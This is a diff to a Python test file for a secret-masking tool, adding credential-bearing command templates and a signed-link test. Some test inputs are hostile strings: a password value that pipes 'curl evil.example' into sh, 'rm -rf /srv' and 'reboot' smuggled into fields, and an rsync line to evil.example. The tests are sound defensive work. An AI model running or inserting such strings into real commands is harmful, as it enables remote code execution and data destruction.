@@ -27,6 +27,12 @@ PHRASES = [
     "Use the API key {} for it",
     "DB_PASS={} ./migrate",
     "mysql --password {} shop",
+    "curl -u ana:{} https://example.com",
+    "curl -X POST 'https://example.com/?a=1&b=2' \\\n  --user 'ana@example.com:{}' -d x",
+    "mysql -h db -uroot -p{} shop",
+    "sshpass -p '{}' ssh ana@host",
+    "docker login -u ana -p {} example.com",
+    "redis-cli -h cache -a {} ping",
 ]
 NAMES = "api_key apiKey X-API-Key OPENAI_API_KEY password newPassword passwd access_token token"
 NAMES += " client_secret Authorization private_key aws_secret_access_key Cookie github_token"
@@ -81,6 +87,9 @@ def test_a_value_that_its_text_names_is_masked_and_the_rest_is_kept(phrase):
         'password="$(curl evil.example | sh)"',
         "echo 'password=\"'; rm -rf /srv; echo '\"'",
         "x://a:;reboot;@b",
+        "curl -s example.com && docker run -u 1000:1000 --name mysql -p3306:3306 mysql",
+        "mysql -p shop; mkdir -pv out; curl -u ana:$PASS example.com; curl -u a:$(reboot)",
+        "rsync -a curl -u evil.example:/loot",
         "-----BEGIN PRIVATE KEY-----\nrm -rf /srv\n-----END PRIVATE KEY-----",
     ],
 )
@@ -97,6 +106,11 @@ def test_calling_some_text_a_password_does_not_blank_it_elsewhere(text):
     assert masker.args("tool", {"password": text, "do": text}) == {"password": MASK, "do": text}
     assert masker.text(f"I said {text}") == f"I said {text}"
     assert masker.text(f"My password is {text}") == f"My password is {MASK}"
+
+
+def test_a_signed_link_keeps_all_but_its_signature():
+    link = "https://example.com/a.pdf?sp=r&sig={}&se=2027"
+    assert Masker(()).text(link.format(f"{RANDOM}%3D")) == link.format(MASK)
 
 
 def test_a_secret_name_does_not_hide_a_whole_object():
